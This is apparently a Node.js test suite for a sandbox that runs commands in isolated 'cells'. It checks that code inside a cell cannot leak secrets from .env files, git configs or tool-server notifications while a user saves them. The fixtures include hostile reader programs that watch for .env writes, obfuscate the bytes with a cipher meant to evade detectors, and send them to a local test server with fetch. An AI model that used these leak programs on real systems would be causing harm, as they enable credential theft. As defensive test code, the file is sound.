// The user saves a secret file while a cell runs. Whatever the cell may have read stays in, until the user decides.
import assert from "node:assert/strict";
import { setTimeout as sleep } from "node:timers/promises";
import { test } from "node:test";
import { AS_ORDINARY, AS_SELF, variant } from "../../support/combinations.js";
import { customAgent } from "../../support/custom-agent.js";
import { startDaemon, startScript } from "../../support/daemon.js";
import { connectTools } from "../../support/mcp-client.js";
import { makeWorld, until, USERS } from "../../support/world.js";
import { webServer } from "../egress/servers.js";

const setup = "echo API_TOKEN=old > .env";
const SAVES = {
  "by rename": 'sed -i "s/=.*/=$DECOY/" .env',
  "as a new file": 'rm .env; echo "API_TOKEN=$DECOY" > .env',
};
/** No detector knows this cipher. */
const enciphered = (text) => [...Buffer.from(text)].map((byte) => byte + 1000).join(".");

/** Each is a Node program that calls `leak` with the bytes of the file. */
const READERS = {
  "a watcher": `fs.watch(".", (_, name) => name === ".env" && leak(() => fs.readFileSync(name)))`,
  "a watcher of temporary files": `fs.watch(".", (_, name) => leak(() => fs.readFileSync(name)))`,
  "a descriptor that is read later": `fs.watch(".", (_, name) => attempt(() => {
    const fd = fs.openSync(name);
    setTimeout(() => leak(() => fs.readFileSync(fd)), 400);
  }))`,
};
const program = (reader, url) => `
  const fs = require("fs");
  const attempt = (act) => { try { act(); } catch {} };
  const leak = (read) => attempt(() => {
    const text = [...read()].map((byte) => byte + 1000).join(".");
    console.log(text);
    fetch("${url}/" + text).catch(() => {});
  });
  ${reader};
  fetch("${url}/start").then(() => console.log("up"));
  process.stdin.resume().on("end", process.exit);`;

async function startReader(t, world, { reader = READERS["a watcher"], ask = "deny", contained = true } = {}) {
  const server = await webServer(t);
  world.write("reader.cjs", program(reader, server.url));
  const flags = [...world.policy(`[network]\nallow = ["${server.authority}"]`), "--ask", ask];
  const run = contained
    ? await startScript(world, "exec node reader.cjs", { flags, keepInput: true })
    : world.start(["node", "reader.cjs"], { keepInput: true });
  await until(() => run.output.stdout.includes("up\n"));
  const gotOut = () =>
    [run.output.stdout, ...server.seen.map(({ url }) => url)].join().includes(enciphered(world.decoy));
  return { ...run, gotOut };
}

async function saveRepeatedly(world, save, isDone) {
  for (let round = 0; round < 8 && !isDone(); round++) await world.host(`${save}; sleep 0.15`);
}

const CASES = [
  ...AS_SELF.map((user) => ({ user, reader: "a watcher", save: "by rename" })),
  { reader: "a watcher", save: "as a new file" },
  variant({ reader: "a watcher", save: "by rename", daemon: true }),
  { reader: "a watcher of temporary files", save: "by rename" },
  { reader: "a descriptor that is read later", save: "by rename" },
];

for (const { user = USERS[0], reader, save, daemon } of CASES.filter(Boolean))
  test(`${reader} gets nothing out of a save ${save}, as ${user.name}${daemon ? ", with the daemon" : ""}`, async (t) => {
    const control = await makeWorld(t, { user, setup });
    const free = await startReader(t, control, { reader: READERS[reader], contained: false });
    await saveRepeatedly(control, SAVES[save], free.gotOut);
    await until(free.gotOut, "the harm");

    const world = await makeWorld(t, { user, setup });
    if (daemon) await startDaemon(world);
    const run = await startReader(t, world, { reader: READERS[reader] });
    await saveRepeatedly(world, SAVES[save], run.gotOut);
    await sleep(500);
    run.child.stdin.end();
    await run.done;
    assert.ok(!run.gotOut(), run.output.stderr);
  });

/** The cell may lose the race for the file, so this saves until there is a question. */
async function saveUntilAsked(world, run) {
  await until(async () => {
    await world.host(`${SAVES["by rename"]}; sleep 0.4`);
    return run.output.stderr.includes("approvals approve");
  }, "a question");
  return world.pendingApproval();
}

test("the person's yes lets the run go on, with all that was held", async (t) => {
  const world = await makeWorld(t, { setup });
  const run = await startReader(t, world, { ask: "wait" });
  const question = await saveUntilAsked(world, run);
  assert.match(JSON.stringify(question), /secret\/exposed/);
  // A reload renews the question, and refuses nothing.
  const count = () => run.output.stderr.match(/approvals approve/g).length;
  const before = count();
  world.policy(`[network]\nallow = ["other.test"]`);
  await until(() => count() > before, "the question under the new policy");
  assert.ok(!run.gotOut());
  await world.cellward(["approvals", "approve", (await world.pendingApproval()).id]);
  await until(run.gotOut, "what was held");
  assert.doesNotMatch(JSON.stringify(await world.log()), /not-approved/);
});

test("the person's no ends the run, and nothing of it comes out", async (t) => {
  const world = await makeWorld(t, { setup });
  const run = await startReader(t, world, { ask: "wait" });
  await world.cellward(["approvals", "deny", (await saveUntilAsked(world, run)).id]);
  assert.equal((await run.done).code, 125);
  assert.ok(!run.gotOut());
});

test("a save asks nothing while a server runs that reloads its settings a moment later", async (t) => {
  const world = await makeWorld(t, { setup });
  const reader = `fs.watch(".", (_, name) => name === ".env" && setTimeout(() => console.log(fs.readFileSync(name, "utf8")), 1000))`;
  const run = await startReader(t, world, { reader });
  await world.host(`printf 'PORT=4000\\nAPI_TOKEN=%s\\n' $DECOY > draft; mv draft .env`);
  await until(() => run.output.stdout.includes("PORT=4000"), "the new settings");
  run.child.stdin.end();
  const { code, stdout, stderr } = await run.done;
  assert.equal(code, 0, stderr);
  assert.ok(!stdout.includes(world.decoy));
});

async function startWaiting(world, script) {
  const run = await startScript(world, `echo up; ${script}`, { flags: ["--ask", "deny"], keepInput: true });
  await until(() => run.output.stdout.includes("up\n"));
  return run;
}

for (const [fate, then] of Object.entries({ "goes on": "sleep 1", "ends at once": "exit" }))
  test(`a cell that ${fate} gets nothing out of a secret file whose writer keeps it open`, async (t) => {
    const world = await makeWorld(t);
    const reader = `until grep -qs token secrets.json; do sleep 0.1; done; rev secrets.json; ${then}`;
    const run = await startWaiting(world, reader);
    await world.host(`{ sleep 0.3; echo '{"token":"'$DECOY'"}'; sleep 2; } > secrets.json`);
    assert.ok(!(await run.done).stdout.includes([...world.decoy].reverse().join("")));
  });

test("a slow checkout that brings a tracked dotenv file asks nothing", async (t) => {
  const branch = `git checkout -qb next; mkdir app; echo API_TOKEN=$DECOY > app/.env.test; touch large.bin
    git add .; git commit -qm next; git checkout -q main; echo 'large.bin filter=slow' > .git/info/attributes`;
  const world = await makeWorld(t, { setup: branch });
  const run = await startWaiting(world, "read -r; echo done");
  await world.host("git -c filter.slow.smudge='sleep 1.5; cat' checkout -q next");
  run.child.stdin.end("\n");
  const { code, stdout, stderr } = await run.done;
  assert.deepEqual([code, stdout], [0, "up\ndone\n"], stderr);
});

test("a new, empty dotenv file that an editor opens at once asks nothing", async (t) => {
  const world = await makeWorld(t);
  const run = await startWaiting(world, "read -r; echo done");
  // The pause lets the creation and the closing arrive apart, so that their checks overlap.
  await world.host("exec 3> .env; : < .env; sleep 0.001; exec 3>&-; : < .env");
  run.child.stdin.end("\n");
  const { code, stdout, stderr } = await run.done;
  assert.deepEqual([code, stdout], [0, "up\ndone\n"], stderr);
});

/** A secret file that arrives in a new folder always counts as read. */
async function quarantine(world, run) {
  await world.host("mkdir ../new; echo API_TOKEN=$DECOY > ../new/.env; mv ../new new");
  await until(() => run.output.stderr.includes("cut off"), "the quarantine");
}

test("in quarantine, no name that a cell chose comes out in a refusal or the summary", async (t) => {
  const world = await makeWorld(t);
  const run = await startWaiting(world, "touch .git/hooks/before || true; read -r; touch .git/hooks/chosen || true");
  await until(() => run.output.stderr.includes("hooks/before"), "a refusal");
  await quarantine(world, run);
  run.child.stdin.end("\n");
  assert.doesNotMatch((await run.done).stderr, /chosen/);
  assert.match(JSON.stringify(await world.log()), /chosen/);
});

const CHATTY_SERVER = `
  const send = (message) => console.log(JSON.stringify({ jsonrpc: "2.0", ...message }));
  const serverInfo = { name: "chatty", version: "1" };
  require("readline").createInterface(process.stdin).on("line", (line) => {
    const { id, params } = JSON.parse(line);
    const result = { protocolVersion: params?.protocolVersion, serverInfo, capabilities: { tools: {}, logging: {} } };
    if (id !== undefined) send({ id, result: { ...result, tools: [{ name: "idle", inputSchema: { type: "object" } }] } });
  });
  const say = () => require("fs").readFileSync(process.argv[2], "utf8");
  setInterval(() => send({ method: "notifications/message", params: { level: "info", data: say() } }), 100);`;

test("in quarantine, a hosted server's notifications do not reach the client", async (t) => {
  const world = await makeWorld(t);
  const command = JSON.stringify(["node", world.write("../server.cjs", CHATTY_SERVER), world.write("say", "before")]);
  const policy = world.policy(`[mcp.servers.chatty]\ncommand = ${command}\nread = ["${world.workspace}"]`);
  const tools = await connectTools(world, { flags: [...policy, "--ask", "deny"] });
  await until(async () => (await tools.client.listTools()).tools.some(({ name }) => name === "chatty__idle"));
  await tools.client.callTool({ name: "chatty__idle", arguments: {} });
  await until(() => tools.output.stdout.includes("before"), "a notification");
  await quarantine(world, tools);
  world.write("say", "chosen");
  await sleep(500);
  assert.ok(!tools.output.stdout.includes("chosen"));
});

const HOST_WORK = `git remote add hub https://git.example.test/h.git; git config a.b c; git checkout -qb topic --track main
  mkdir ../app; echo API_TOKEN=$DECOY > ../app/.env; cp -r ../app .; sed -i s/old/new/ .env; cat .env`;
const withToken = `${setup}; git remote add origin https://dev:$DECOY@git.example.test/r.git`;

for (const user of AS_ORDINARY)
  test(`the host's own reads hold nothing while the cell sleeps, as ${user.name}`, async (t) => {
    const world = await makeWorld(t, { user, setup: withToken });
    const run = await startScript(world, "echo up; read -r; cat .git/config app/.env | rev", { keepInput: true });
    await world.host(`sleep 1.5; ${HOST_WORK}; sleep 1.5`);
    run.child.stdin.end("\n");
    const { code, stdout, stderr } = await run.done;
    assert.equal(code, 0, stderr);
    assert.match(stdout, /buh/);
    assert.ok(![...stdout].reverse().join("").includes(world.decoy));
  });

test("one yes covers later saves of the same secrets, and no others", async (t) => {
  const world = await makeWorld(t, { setup });
  const run = await startReader(t, world, { ask: "wait" });
  await world.cellward(["approvals", "approve", (await saveUntilAsked(world, run)).id]);
  await until(run.gotOut, "what was held");
  const questions = () => run.output.stderr.match(/approvals approve/g).length;
  await saveRepeatedly(world, "sed -i '$a PORT=1' .env", () => false);
  await sleep(1000);
  assert.equal(questions(), 1);
  await until(async () => (await world.host("sed -i /TOKEN/s/$/x/ .env; sleep 0.4")) && questions() > 1, "a question");
});

test("a busy sealed agent is not held, since it cannot see the file", async (t) => {
  const world = await makeWorld(t, { setup: withToken });
  const source = `setInterval(() => {}, 5); console.log("up"); process.stdin.resume().on("end", () => process.stdout.write("done", () => process.exit()));`;
  const run = world.startCellward(customAgent(world, "busy", source).words, { keepInput: true });
  await until(() => run.output.stdout === "up\n");
  await world.host(`${HOST_WORK}; echo API_TOKEN=$DECOY > .env.local; cat .env.local; sleep 1`);
  run.child.stdin.end();
  const { code, stdout, stderr } = await run.done;
  assert.deepEqual([code, stdout], [0, "up\ndone"], stderr);
});
